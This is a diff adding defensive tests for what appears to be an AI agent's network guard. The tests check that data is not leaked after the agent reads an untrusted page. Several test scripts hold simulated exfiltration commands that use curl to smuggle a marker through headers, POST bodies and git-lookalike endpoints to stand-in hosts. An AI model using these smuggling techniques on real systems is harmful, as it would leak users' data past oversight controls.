@@ -57,6 +57,68 @@ describe('each crossing is a call', () => {
     expect(await desk.quietly('curl -sL https://short.example/file')).toBe('cdn.example answers')
   })
 
+  describe('an address that a command is judged to read', () => {
+    const page = 'https://short.example/page'
+    const beside = (command, script) => {
+      desk.write('script.sh', script)
+      return desk.shell(`${command}; sh script.sh`)
+    }
+    const afterUntrustedInput = async (prompt) => {
+      world.sites['https://short.example/'] = (_, response) =>
+        response.writeHead(302, { location: 'https://cdn.example/file' }).end()
+      await desk.say(prompt)
+      await desk.readWebPage()
+    }
+
+    test('gets no data in headers, and nor does its redirect', async () => {
+      await afterUntrustedInput(`Read ${page}`)
+      const { stdout } = await beside(
+        `curl -s ${page}`,
+        `for url in ${page} https://cdn.example/file; do
+          for header in X-Note:total Accept:total User-Agent:total User-Agent:curl/total Accept-Language:total
+          do curl -s -H $header $url; done
+        done; curl -s -d total ${page}`,
+      )
+      expect(holdIn(stdout)).toBeDefined()
+      expect(world.received).toHaveLength(5)
+      expect(
+        JSON.stringify(world.received.map(({ headers, body }) => [headers, String(body)])),
+      ).not.toContain('total')
+    })
+
+    test('gets other headers after one yes', async () => {
+      await afterUntrustedInput('Read https://api.example/a')
+      const read = () =>
+        desk.script('for n in 1 2; do curl -s -H "X-Version: $n" https://api.example/a; done')
+      await desk.approve((await read()).stdout)
+      await read()
+      expect(world.received.map(({ headers }) => headers['x-version'])).toEqual(['1', '2'])
+    })
+
+    test("gets no data in a request that looks like git's", async () => {
+      await afterUntrustedInput(`Read ${page}`)
+      await beside(
+        `curl -s ${page}`,
+        `curl -s -d total ${page}/git-upload-pack ${page}/info/lfs/objects/batch
+        curl -s -H X-Note:total '${page}/info/refs?service=git-upload-pack'`,
+      )
+      expect(world.take()).toEqual([`GET ${page}`])
+    })
+
+    test('is cloned from if it is on a forge, if the person asked for that, or after one yes', async () => {
+      const isReached = async (url) => {
+        const { stderr } = await desk.shell(`git clone ${url} copy`)
+        return world.take().length > 0 || stderr
+      }
+      await afterUntrustedInput('Look at https://github.com/a/b and https://git.example/a')
+      expect(await isReached('https://github.com/a/b')).toBe(true)
+      await desk.approve(await isReached('https://git.example/a'))
+      for (const _ of [1, 2]) expect(await isReached('https://git.example/a')).toBe(true)
+      await afterUntrustedInput('Clone https://git.example/a')
+      expect(await isReached('https://git.example/a')).toBe(true)
+    })
+  })
+
   test("a service of this machine is held, and a yes opens it for the conversation's other requests", async () => {
     await desk.say('Look at the dashboard.')
     const held = await desk.script(`curl -s ${ADDRESS}/dashboard`)
